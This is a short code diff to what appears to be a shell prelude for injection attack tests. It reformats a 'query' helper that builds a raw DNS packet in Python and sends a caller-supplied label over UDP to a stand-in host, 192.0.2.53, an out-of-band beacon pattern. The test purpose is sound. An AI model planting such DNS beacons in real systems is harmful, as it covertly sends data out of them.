@@ -11,7 +11,8 @@ TABLE_START = "<!-- tests/attack/forms.py writes the rest of this page. -->\n"
 PRELUDE = r"""exec >/dev/null
 put() { mkdir -p "$(dirname "$1")" && printf '%s\n' "$2" >>"$1"; }
 py() { python3 -c "$1"; }
-query() { py "import socket; socket.socket(type=2).sendto(b'ab\1\0\0\1\0\0\0\0\0\0\1$2\4test\0\0%c\0\1' % $1, ('192.0.2.53', 53))"; }
+query() { py "import socket
+socket.socket(type=2).sendto(b'ab\1\0\0\1\0\0\0\0\0\0\1$2\4test\0\0%c\0\1' % $1, ('192.0.2.53', 53))"; }
 """
 
 
